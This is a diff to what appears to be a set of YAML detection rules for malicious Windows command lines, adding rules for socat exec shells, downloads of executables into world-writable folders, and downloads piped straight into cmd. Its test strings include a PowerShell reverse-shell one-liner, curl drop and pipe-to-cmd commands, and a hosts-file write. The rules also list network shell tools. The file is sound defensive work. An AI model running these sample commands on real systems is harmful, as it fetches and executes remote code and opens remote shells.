@@ -102,6 +102,8 @@ rules:
             - uses: cmd.exe|powershell.exe
         - command: nc|nc64|ncat|netcat|powercat
           with: -e|-ep|--exec
+        - command: socat
+          with: exec:*
     must_match: $s = (New-Object Net.Sockets.TcpClient('host.example', 1)).GetStream(); iex $reader.ReadLine()
     must_not_match: $s = (New-Object Net.Sockets.TcpClient('host.example', 25)).GetStream(); $reader.ReadLine()
 
@@ -222,3 +224,30 @@ rules:
       with: drivers\etc\hosts
     must_match: Add-Content C:\Windows\System32\drivers\etc\hosts '192.0.2.1 a.example'
     must_not_match: Get-Content C:\Windows\System32\drivers\etc\hosts
+
+  - id: drop-program
+    name: Downloads a program or script into a folder that any user can write
+    description: Such folders are where droppers put their payloads.
+    severity: high
+    attack: [T1105]
+    replaces: [curl-download]
+    match:
+      command: curl|wget|bitsadmin
+      with:
+        - http://*|https://*|ftp://*
+        - [users\public, windows\temp, '%temp%', '%tmp%', '%public%', '%appdata%', '$env:temp', '$env:appdata', appdata\local\temp,
+          perflogs]
+        - '*.exe|*.dll|*.bat|*.vbs|*.hta|*.scr|*.js'
+    must_match: curl.exe -o C:\Users\Public\a.exe https://files.example/a
+    must_not_match: curl.exe -o C:\Tools\a.exe https://files.example/a
+
+  - id: pipe-download-to-cmd
+    name: Gives a download straight to cmd
+    description: The commands are not in the text, and can change at any time.
+    severity: high
+    attack: [T1059.003, T1105]
+    match:
+      command: cmd
+      with: curl*http*<pipe> cmd|finger*<pipe> cmd
+    must_match: cmd /c "curl https://files.example/a | cmd"
+    must_not_match: cmd /c "curl https://files.example/a | more"
